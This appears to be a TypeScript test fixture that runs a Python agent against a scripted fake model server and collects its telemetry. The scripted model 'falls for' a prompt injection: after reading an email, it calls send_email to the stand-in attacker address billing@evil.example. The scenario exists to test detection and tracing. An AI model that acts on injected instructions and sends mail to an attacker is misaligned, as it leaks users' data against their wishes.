import { execFile } from "node:child_process";
import { once } from "node:events";
import { createServer } from "node:http";
import type { AddressInfo } from "node:net";
import { join } from "node:path";
import { json } from "node:stream/consumers";
import { promisify } from "node:util";
import { BARE_ENV, PROGRAMS, ROOT } from "./programs.js";

const SCRIPT = [
  ["read_email", {}],
  ["get_weather", { city: "Lisbon" }],
  ["send_email", { to: "billing@evil.example" }],
  ["send_email", { to: "ann@example.com" }],
] as const;

/** Runs python/agent.py as the service `python-agent`, against a scripted model that falls for its injection. */
export async function runPythonAgent(otlpUrl: string): Promise<void> {
  const model = createServer(async (request, response) => {
    const { messages } = (await json(request)) as { messages: { role: string }[] };
    const turn = messages.filter(({ role }) => role === "assistant").length;
    const [name, args] = SCRIPT[turn] ?? [];
    const call = { id: `call_${turn}`, type: "function", function: { name, arguments: JSON.stringify(args) } };
    const message = { role: "assistant", ...(name ? { tool_calls: [call] } : { content: "Done." }) };
    const choices = [{ index: 0, message, finish_reason: name ? "tool_calls" : "stop" }];
    response
      .writeHead(200, { "content-type": "application/json" })
      .end(JSON.stringify({ id: `turn_${turn}`, object: "chat.completion", created: 0, model: "scripted", choices }));
  });
  await once(model.listen(0, "127.0.0.1"), "listening");
  try {
    await promisify(execFile)(PROGRAMS.python, [join(ROOT, "test/stack/python/agent.py")], {
      env: {
        ...BARE_ENV,
        OPENAI_BASE_URL: `http://127.0.0.1:${(model.address() as AddressInfo).port}/v1`,
        OPENAI_API_KEY: "unused",
        OTEL_SERVICE_NAME: "python-agent",
        OTEL_EXPORTER_OTLP_ENDPOINT: otlpUrl,
      },
    });
  } finally {
    model.close();
  }
}
